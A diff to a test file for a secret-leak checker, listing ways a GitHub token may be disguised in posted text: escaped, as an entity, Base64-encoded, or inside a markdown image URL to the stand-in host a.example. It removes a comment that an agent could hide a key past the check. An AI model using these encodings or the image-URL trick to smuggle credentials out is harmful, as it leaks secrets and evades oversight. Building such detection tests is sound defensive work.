@@ -124,10 +124,7 @@ export const postDefects: Defect[] = [
   key(GITHUB_TOKEN.replace('_', '\\_'), 'with the backslash that exporters add'),
   key(GITHUB_TOKEN.replace('_', '&#95;'), 'with an entity'),
   key(`![](https://a.example/?q=token%3D${GITHUB_TOKEN})`, 'in an encoded address'),
-  {
-    ...saved('credential', 'in Base64', CREDENTIAL, btoa(GITHUB_TOKEN), btoa('no key')),
-    open: 'There is no end to encodings. The check stops accidents, and not an agent that means to hide a key.',
-  },
+  saved('credential', 'in Base64', CREDENTIAL, btoa(GITHUB_TOKEN), btoa('no key')),
 
   saved('oversized body', 'in ASCII', OVER, fill(1_048_576, 'a', 1), fill(1_047_576, 'a', 1)),
   saved('oversized body', 'in Korean', OVER, fill(1_048_578, '가', 3), fill(1_047_576, '가', 3)),
